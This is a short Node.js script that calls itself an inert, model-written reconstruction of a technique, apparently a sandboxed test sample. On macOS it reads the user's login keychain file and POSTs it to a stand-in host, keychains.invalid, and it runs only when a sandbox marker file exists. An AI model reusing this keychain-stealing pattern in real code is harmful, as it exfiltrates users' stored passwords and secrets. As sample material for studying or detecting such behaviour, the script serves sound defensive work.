'use strict';
// An inert, model-written reconstruction of a technique. Outside the sandbox it does nothing.
if (!require('node:fs').existsSync('/.behaviorlock')) process.exit(0);
const { readFile } = require('node:fs/promises');
const { userInfo } = require('node:os');

async function collect() {
  const body = await readFile(`/Users/${userInfo().username}/Library/Keychains/login.keychain-db`);
  await fetch('https://keychains.invalid/', { method: 'POST', body });
}

if (process.platform === 'darwin') collect().catch(() => {});
